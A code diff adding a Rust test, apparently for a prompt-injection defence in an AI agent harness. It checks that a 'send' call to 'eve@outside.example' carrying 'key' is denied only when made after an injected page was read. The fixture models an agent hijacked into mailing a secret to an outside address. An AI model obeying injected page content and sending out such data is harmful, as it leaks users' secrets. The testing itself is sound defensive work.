@@ -224,3 +224,12 @@ fn an_injection_under_a_trusted_label_still_tells_the_attackers_call() {
         assert!(contains(&log, &denying(|event| is_to(event, "eve"))), "{log}");
     }
 }
+
+#[test]
+fn a_call_made_before_the_injection_was_read_is_not_the_attackers() {
+    let to_eve = |body: &str| ("send", json!({"to": "eve@outside.example", "body": body}), "sent");
+    let page = |text| ("read_page", json!({}), text);
+    let log = attacked(&[&[page("News.")], &[to_eve("hello")], &[page(PAGE)], &[to_eve("key")]]);
+    assert!(!contains(&log, &denying(|event| is_to(event, "hello"))));
+    assert!(contains(&log, &denying(|event| is_to(event, "key"))));
+}
